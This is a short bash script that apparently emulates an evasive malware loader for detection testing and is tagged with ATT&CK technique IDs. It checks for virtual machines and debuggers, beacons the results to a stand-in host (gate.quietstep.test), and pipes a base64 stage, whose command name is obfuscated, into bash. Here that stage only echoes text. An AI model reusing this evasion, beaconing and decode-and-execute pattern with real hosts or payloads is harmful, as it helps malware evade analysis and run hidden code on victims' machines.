#!/bin/bash
# Imitates a wary loader: looks for a virtual machine and a debugger, reports, and decodes a stage that only echoes.
# T1497.001 T1622 T1140 T1027.010
marks=$(cat /sys/class/dmi/id/sys_vendor /sys/class/dmi/id/product_name | grep -ciE 'qemu|vmware|virtualbox')
tracer=$(awk '/TracerPid/ {print $2}' /proc/$$/status)
curl -s -m 2 "http://gate.quietstep.test/c?v=$marks&t=$tracer" > /dev/null
[ "$marks" = 0 ] || exit 0
d=ba; d+=se; d+=64
echo ZWNobyBzZWNvbmQgc3RhZ2UK | $d -d | bash
